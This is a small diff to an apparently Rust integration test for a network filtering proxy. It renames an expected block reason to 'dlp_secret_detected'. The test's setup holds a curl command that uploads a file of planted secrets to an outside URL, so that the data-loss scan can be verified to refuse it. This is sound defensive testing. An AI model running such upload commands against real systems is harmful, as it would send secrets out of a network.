@@ -92,7 +92,7 @@ impl Umbra {
         self.sh(&format!("{leak}; curl -sS --http1.1 -T leak $URL/up/leak || true"));
         eventually("the scan's refusal is in the traffic log", || {
             column(&self.home.json("traffic-logs --blocked"), "reason")
-                .contains(&"secret_detected".into())
+                .contains(&"dlp_secret_detected".into())
         });
         self.home.curl("https://other.example.test/").refused("destination_not_allowed");
     }
